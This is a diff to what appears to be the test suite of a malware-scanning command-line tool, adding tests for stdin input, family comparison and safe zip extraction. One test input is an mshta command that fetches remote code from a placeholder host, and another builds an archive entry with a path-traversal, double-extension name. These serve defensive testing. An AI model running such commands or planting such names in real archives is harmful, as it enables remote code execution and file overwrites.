@@ -1,11 +1,12 @@
 import { execFile, spawnSync } from 'node:child_process';
 import { createHash } from 'node:crypto';
-import { chmodSync, existsSync, openSync, statSync } from 'node:fs';
+import { chmodSync, existsSync, openSync, readdirSync, statSync } from 'node:fs';
 import { mkdir, writeFile } from 'node:fs/promises';
 import { promisify } from 'node:util';
 import { ascii } from '../src/samples/writer/build-pe.ts';
+import { buildZip } from '../src/testing/build-zip.ts';
 import { bytelens, CLI, expect, onDisk, test } from './support/app.ts';
-import { note, program, sha256, upload } from './support/samples.ts';
+import { note, ordinary, program, sha256, upload } from './support/samples.ts';
 
 const CODES = { 'no-signs': 0, 'not-assessed': 3, suspicious: 4, 'malware-like': 5 };
 const reports = ({ stdout }) =>
@@ -31,7 +32,7 @@ test('scan prints the fields of the contract, and exits by level', async () => {
 test('one bad path does not stop the rest', async () => {
   await mkdir(test.info().outputPath('folder/inner'), { recursive: true });
   await writeFile(test.info().outputPath('folder/inner/a.txt'), 'a');
-  expect(bytelens('scan', 'folder').status).toBe(3);
+  expect(bytelens('scan', 'folder').status).toBe(0);
   const result = bytelens('scan', 'missing.exe', 'folder', '--json');
   expect(reports(result).map(({ error }) => error)).toEqual([
     expect.stringContaining('no such file'),
@@ -86,9 +87,44 @@ test('a SHA-512 is compared, and a ticket holds the verdict and the hashes', asy
   await onDisk(note);
   const sha512 = createHash('sha512').update(note.buffer).digest('base64');
   const { stdout } = bytelens('scan', note.name, '--checksum', sha512, '--markdown');
-  expect(stdout).toMatch(/^# Bytelens report\n\n## `notes.txt`\n\n\*\*Not assessed/);
+  expect(stdout).toMatch(/^\*\*No signs\.\*\* This is plain text.*\n- File: `notes.txt`/);
   expect(stdout).toContain('The SHA-512 checksum matches');
   expect(stdout).toContain(`SHA-256: \`${sha256(note)}\``);
+});
+
+test('the standard input is read like pasted text', () => {
+  const input = 'mshta https://stage.invalid/a';
+  const result = spawnSync(process.execPath, [CLI, 'scan', '-', '--json'], {
+    input,
+    encoding: 'utf8',
+  });
+  expect([result.status, reports(result)[0].verdict.basis]).toEqual([4, 'command']);
+});
+
+test('among several files, a cleared program is compared with families only on request', async () => {
+  const paths = [await onDisk(ordinary), await onDisk(note)];
+  const reasonWith = (...args) => reports(bytelens('scan', '--json', ...args))[0].family.reason;
+  expect(reasonWith(...paths)).toContain('--family');
+  expect(reasonWith(...paths, '--family')).toBe(reasonWith(paths[0]));
+});
+
+test('extract saves the files inside under safe names', async () => {
+  const zip = await buildZip(
+    { '../Invoice.pdf.exe': program().buffer, 'notes.txt': note.buffer },
+    { password: 'a' },
+  );
+  await onDisk(upload('a.zip', zip));
+  const saved = () => readdirSync(test.info().outputPath('out')).sort();
+  expect(bytelens('extract', 'a.zip', '--out', 'out').stderr).toMatch(
+    /notes.txt was not saved.*password/,
+  );
+  expect(saved()).toEqual([]);
+  expect(bytelens('extract', 'a.zip', '--out', 'out', '--password', 'a').status).toBe(6);
+  const sealed = `${sha256(program()).slice(0, 16)}-password-infected.zip`;
+  expect(saved()).toEqual([sealed, `${sha256(note).slice(0, 16)}.txt`].sort());
+  expect(bytelens('scan', `out/${sealed}`, '--csv', '--no-family').stdout).toContain(
+    sha256(program()),
+  );
 });
 
 test('commands that add to one library at once lose nothing, and keep its permissions', async () => {
